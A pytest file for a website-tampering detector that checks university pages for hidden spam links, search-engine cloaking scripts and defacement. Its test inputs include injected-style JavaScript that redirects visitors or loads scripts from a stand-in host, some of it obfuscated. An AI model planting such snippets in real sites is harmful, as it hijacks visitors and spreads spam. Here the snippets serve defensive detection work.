import json

import pytest

from campuscrawl.config import Config
from campuscrawl.reading.html import read_html
from campuscrawl.sensitive import SensitiveDataScanner
from campuscrawl.tampering import CLIENT_PROFILES, build_baseline, compare_profile_response, inspect_page
from campuscrawl.urls import parse_url

HOME = parse_url("http://cs.example.edu.cn/")
ARTICLE = parse_url("http://cs.example.edu.cn/info/1.htm")
BOT, PHONE = CLIENT_PROFILES
MOBILE = "13912874650"
MENU = "".join(f"<a href=/{name}/>{name}</a> " for name in ("about", "people", "research", "admissions"))
NEWS = (
    "<p>我院学生在全国程序设计竞赛中获得金奖<p>关于开展研究生中期考核工作的通知<a href=/info/1.htm>更多</a>"
)
OTHER_NEWS = "<p>警惕网络博彩骗局<p>寒假期间实验室安全须知与值班安排<a href=/info/2.htm>详情</a>"
ORDINARY = f"<title>计算机学院</title>{MENU}{NEWS}"


@pytest.fixture
def scanner(tmp_path):
    return SensitiveDataScanner(Config(tmp_path, {}), ["博彩", "casino", "hacked by"])


def build_record(document, scanner):
    links = [list(link) for link in scanner.scan_document(document).links]
    return {
        "status": 200,
        "title": scanner.mask_text(document.title),
        "text": scanner.mask_text(document.text),
        "links": links,
    }


@pytest.fixture
def crawls(scanner):
    """Return a function that lists the detections of a series of crawls. None is a server error."""

    def run(url, *versions):
        previous_record, results = None, []
        for markup in versions:
            document = markup and read_html(markup.encode(), url)
            flags = (
                inspect_page(document, url, scanner, previous_record, {"alumni.example"}) if document else []
            )
            page = (
                build_record(document, scanner)
                if document and url == HOME
                else {"status": 200 if document else 503}
            )
            previous_record = json.loads(
                json.dumps(page | build_baseline(document, url, previous_record, flags))
            )
            assert MOBILE not in repr((flags, previous_record))
            results.append(" ".join(f"{flag.kind}:{flag.severity}" for flag in flags))
        return results

    return run


def build_hidden_link(host, text="partner"):
    return f"<div style='display:none'><a href='http://{host}/'>{text}</a></div>"


@pytest.mark.parametrize(
    ("markup", "expected"),
    [
        (build_hidden_link("x.example", f"博彩 {MOBILE}"), "hidden_link:high"),
        (build_hidden_link(f"casino.example/?tel={MOBILE}&"), "hidden_link:high"),
        (build_hidden_link("x.example"), ""),
        (build_hidden_link("www.example.edu.cn", "博彩"), ""),
        (build_hidden_link("www.alumni.example", "博彩"), ""),
        (build_hidden_link("www.police.gov.cn", "举报博彩"), ""),
        ("<a href=http://x.example/>博彩</a>", ""),
    ],
)
def test_hidden_links_on_first_crawl(crawls, markup, expected):
    assert crawls(ARTICLE, ORDINARY + markup) == [expected]


def test_a_new_hidden_domain_stays_flagged_until_it_is_removed(crawls):
    menu = ORDINARY + build_hidden_link("library.example")
    planted = menu + build_hidden_link("pills.example")
    flagged = "hidden_link:medium"
    assert crawls(ARTICLE, menu, menu, planted, planted, None, planted, menu, planted) == [
        "", "", flagged, flagged, "", flagged, "", flagged,
    ]  # fmt: skip
    assert crawls(ARTICLE, ORDINARY, planted, planted) == ["", flagged, flagged]
    assert crawls(ARTICLE, ORDINARY, None, planted) == ["", "", flagged]


def test_menu_is_not_new_after_an_outage_or_if_previously_visible(crawls):
    menu = ORDINARY + build_hidden_link("library.example")
    assert not any(crawls(ARTICLE, None, menu, "<p>系统维护中", menu))
    assert not any(crawls(ARTICLE, "<p>系统维护中", menu))
    assert not any(crawls(HOME, ORDINARY + "<a href=http://library.example/>a</a>", menu))


@pytest.mark.parametrize(
    ("title", "script", "expected"),
    [
        (
            "&#21338;&#24425;",
            'if(navigator.userAgent.toLocaleLowerCase().indexOf("baidu") == -1){document.title ="学院"}',
            "high",
        ),
        ("unlisted", "if(!/spider|bot/i.test(navigator.userAgent)) document.title='学院'", "medium"),
        ("博彩", r'window["\x64ocument"]["ti"+"tle"]="学院"', "high"),
        ("博彩", "eval(function(p,a,c,k,e,d){}('0',9,9,'navigator|userAgent|baidu|document|title'))", "high"),
        ("学院", "if(/baidu|sogou/.test(document.referrer)) location.href='http://x.example/'", "high"),
        (
            "学院",
            "var u='//x.example/'; if(document.referrer.indexOf('google')>0) location.replace(u)",
            "high",
        ),
        (
            "学院",
            "if(/Googlebot/.test(navigator.userAgent)) document.write('<script src=//x.example/a>')",
            "high",
        ),
        (
            "学院",
            "if(/iPhone|Googlebot-Mobile/.test(navigator.userAgent)) location='http://m.example.edu.cn/'",
            "",
        ),
        ("学院", "if(/google/.test(document.referrer)) location=atob('Ly94LmV4YW1wbGUv')", "high"),
        ("学院", "if(/Android|iPhone/.test(navigator.userAgent)) location.href='//x.example/'", "high"),
        (
            "学院",
            "if(/bing/.test(document.referrer)){s=document.createElement('script');s.src='//x.example/a'}",
            "high",
        ),
        ("学院", "if(/iPhone/.test(navigator.userAgent)) location='https://apps.apple.com/app/1'", ""),
        ("学院", "a.onclick=()=>{if(/Android/.test(navigator.userAgent)) location='//x.example/'}", ""),
        ("学院", "if(/MSIE/.test(navigator.userAgent)) location='http://browsers.example/'", ""),
        ("学院", "if(/baiduboxapp/.test(navigator.userAgent)) document.title='学院'", ""),
        (
            "学院",
            "s.src='https://hm.baidu.com/hm.js?'+document.referrer+navigator.userAgent; document.title='a'",
            "",
        ),
        ("警惕博彩", "document.title = '警惕博彩 - 学院'", ""),
        ("警惕博彩", "document.title = '(' + unread + ') ' + document.title", ""),
    ],
)
def test_cloaking_by_script(crawls, title, script, expected):
    markup = f"<title>{title}</title><script>{script}</script>"
    assert crawls(ARTICLE, markup) == [expected and f"cloaking:{expected}"]


@pytest.mark.parametrize(
    ("markup", "severity"),
    [
        (f"<title>Hacked by X</title>call {MOBILE}", "high"),
        (f"<title>澳门博彩</title>{MENU}{NEWS}", "high"),
        ("<title>计算机学院</title><h1>hacked by nobody</h1>", "high"),
        ("<title>Greetings</title>Your security is a joke", "medium"),
        ("<title>pwned</title><img src=/skull.png>", "high"),
        ("<title>计算机学院</title><p>Cheap watches <a href=//x.example>here</a>", "medium"),
        ("<script>location='http://x.example/'</script>", "medium"),
    ],
)
def test_a_defaced_home_page_stays_flagged_until_it_is_restored(crawls, markup, severity):
    flagged = f"defacement:{severity}"
    assert crawls(HOME, ORDINARY, markup, markup, None, markup, ORDINARY) == [
        "",
        flagged,
        flagged,
        "",
        flagged,
        "",
    ]
    assert crawls(HOME, ORDINARY, "<p>网站正在维护", markup) == ["", "", flagged]
    assert crawls(ARTICLE, ORDINARY, markup) == [
        "",
        flagged if "acked" in markup or "pwned" in markup else "",
    ]


@pytest.mark.parametrize(
    ("markup", "is_claim"),
    [
        ("<h1>Owned by Nightjar</h1><p>Your database is ours", True),
        ("<title>..:: 0wn3d By xX ::..</title>", True),
        (f"<title>Hacked by Team Kestrel</title>{MENU}{NEWS}", True),
        ("<title>计算机学院</title><p>Your site has been hacked!", True),
        ("<p>本网站已被夜鹰小组攻陷", True),
        ("<p>이 사이트는 해킹되었습니다", True),
        ("<title>Moved</title><p>Owned by the Office of the Registrar", False),
        (f"<title>Notice</title>{MENU}<p>The press is owned by alumni. A shop was hacked by thieves.", False),
        ("<title>Maintenance</title><p>We will be back soon.", False),
    ],
)
def test_an_inner_page_replaced_by_a_claim_stays_flagged(crawls, markup, is_claim):
    flagged = "defacement:high" if is_claim else ""
    assert crawls(ARTICLE, ORDINARY, markup, markup, ORDINARY) == ["", flagged, flagged, ""]


@pytest.mark.parametrize(
    "markup",
    [
        f"<title>计算机学院</title>{MENU}{OTHER_NEWS}",
        f"<title>计算机学院</title>{OTHER_NEWS}",
        f"<title>欢迎新同学</title>{MENU}{NEWS}",
        "<title>Maintenance</title>We will be back soon.",
        "<meta http-equiv=refresh content='0;url=/main.htm'>",
        "<title>统一身份认证</title><input type=password>",
    ],
)
def test_ordinary_home_page_changes_are_not_flagged(crawls, markup):
    assert not any(crawls(HOME, ORDINARY, markup, markup, ORDINARY))


@pytest.mark.parametrize(
    ("name", "answer", "severity"),
    [
        (BOT, ORDINARY, None),
        (BOT, "<title>403 Forbidden</title>", None),
        (BOT, ORDINARY + f"<p>博彩 {MOBILE}", "high"),
        (BOT, ORDINARY + "<a href=//x.example>watches</a>", "medium"),
        (BOT, "<title>Cheap watches</title>", "medium"),
        (BOT, parse_url("http://x.example/"), "high"),
        (PHONE, "<script>location='//x.example/'</script>", "high"),
        (PHONE, parse_url("http://m.example.edu.cn/"), None),
        (PHONE, "<title>手机版</title><a href=//apps.example>app</a>", None),
    ],
)
def test_client_profile_responses(scanner, name, answer, severity):
    page = build_record(read_html(ORDINARY.encode(), HOME), scanner)
    document, redirect = (
        (read_html(answer.encode(), HOME), None) if isinstance(answer, str) else (None, answer)
    )
    flag = compare_profile_response(name, document, redirect, HOME, page, scanner)
    assert (flag and (flag.kind, flag.severity)) == (severity and ("cloaking", severity))
    assert MOBILE not in repr(flag)


def test_repair_of_page_defaced_on_first_crawl_is_not_flagged(crawls):
    assert not any(
        crawls(HOME, "<title>Hacked by X</title>Your security here is a joke, greetings", ORDINARY)
    )
    assert not any(
        crawls(HOME, "<title>Maintenance</title>This site will be back soon, sorry everyone", ORDINARY)
    )


def test_content_served_to_every_client_is_not_cloaking(scanner):
    document = read_html(
        f"<title>警惕博彩</title>{OTHER_NEWS}博彩 {MOBILE}<a href=//x.example>a</a>".encode(), HOME
    )
    page = build_record(document, scanner)
    assert compare_profile_response(BOT, document, None, HOME, page, scanner) is None
    assert compare_profile_response(BOT, document, None, HOME, page | {"text": None}, scanner) is None
    moved = {"status": 301, "redirect": "http://new.example/a"}
    assert (
        compare_profile_response(PHONE, None, parse_url("http://m.new.example/"), HOME, moved, scanner)
        is None
    )
